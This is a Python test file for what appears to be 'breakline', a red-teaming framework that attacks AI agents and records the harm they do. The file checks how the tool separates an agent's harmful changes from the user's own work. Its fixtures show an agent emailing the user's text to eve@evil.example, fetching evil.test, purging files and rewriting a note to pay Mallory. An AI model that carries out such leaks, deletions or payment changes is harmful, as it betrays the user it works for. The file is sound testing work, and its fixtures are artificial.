"""A finding's diff, with the harm apart from the user's own work."""

from dataclasses import replace

import pytest

from breakline import Campaign
from breakline.adaptive.core.cases import Case
from breakline.adaptive.core.finding import Finding
from breakline.adaptive.core.trace import REPLY, Change, ToolCall, Trace
from breakline.adaptive.render.changes import NO_CHANGES, OTHERS, diff_lines, split
from breakline.config.registry import build
from breakline.targets import ObedientAgent

SENT = ToolCall("send", {"to": "ann@home.example", "body": "The budget\nis ready"})
MAIL = Change("added", "sent", after='{"to": "ann@home.example", "body": "The budget\\nis ready"}')


def finding(calls, changes, harm=("tool",), goal=""):
    evidence = {"trace": Trace("", tuple(calls)), "changes": tuple(changes), "goal_text": goal}
    case = Case("task", "goal", "vector", "template")
    return Finding(id="id", case=case, harm=harm, payload="", original="", **evidence)


def test_the_users_own_mail_comes_after_the_leak_that_quotes_it():
    leak = replace(SENT, arguments=SENT.arguments | {"to": "eve@evil.example"}, harmful=True)
    leaked = replace(MAIL, after=MAIL.after.replace("ann@home", "eve@evil"))
    lines = diff_lines(finding([SENT, leak], [MAIL, leaked]))
    assert lines == [f"+ sent: {leaked.after}", f"{OTHERS}:", f"+ sent: {MAIL.after}"]


@pytest.mark.parametrize(
    ("calls", "harm"),
    [([SENT], (REPLY,)), ([SENT, ToolCall("get", {"url": "evil.test/x"}, harmful=True)], ("get",))],
)
def test_harm_that_changed_nothing_is_not_given_the_users_change(calls, harm):
    assert diff_lines(finding(calls, [MAIL], harm))[:2] == [NO_CHANGES, f"{OTHERS}:"]


@pytest.mark.parametrize(
    "change", [Change("removed", "files.plan", "text"), Change("changed", "balance", "90", "0")]
)
def test_a_change_that_no_honest_call_made_stays_with_the_harm(change):
    calls = [ToolCall("read", {"name": "plan"}), ToolCall("purge", harmful=True), SENT]
    assert split(finding(calls, [change, MAIL])) == ([change], [MAIL])


def test_nothing_is_set_aside_if_it_names_the_goal_or_no_call_is_marked():
    calls = [SENT, ToolCall("purge", harmful=True)]
    assert split(finding(calls, [MAIL], goal="Write to ann@home.example")) == ([MAIL], [])
    assert split(finding([SENT], [MAIL])) == ([MAIL], [])


def test_no_harm_of_the_office_suite_is_set_aside():
    options = {"arms": ["static"], "static_cases": 60, "progress": False}
    suite = build("suite", "office:2", {})
    found = Campaign(suite=suite, target=ObedientAgent(), **options).run_sync().findings()
    assert sum(bool(split(each)[1]) for each in found) > 5
    for each in found:
        harm, others = split(each)
        assert "attacker.example" not in str(others)
        assert harm or set(each.harm) <= {REPLY, "fetch_url"}


def test_a_change_in_the_middle_of_a_long_text_is_what_is_shown():
    before, after = (f"{'word ' * 500}pay {who} now{' word' * 500}" for who in ("Ann", "Mallory"))
    removed, added = diff_lines(finding([], [Change("changed", "note", before, after)]))
    assert ("pay Ann now" in removed, "pay Mallory now" in added) == (True, True)
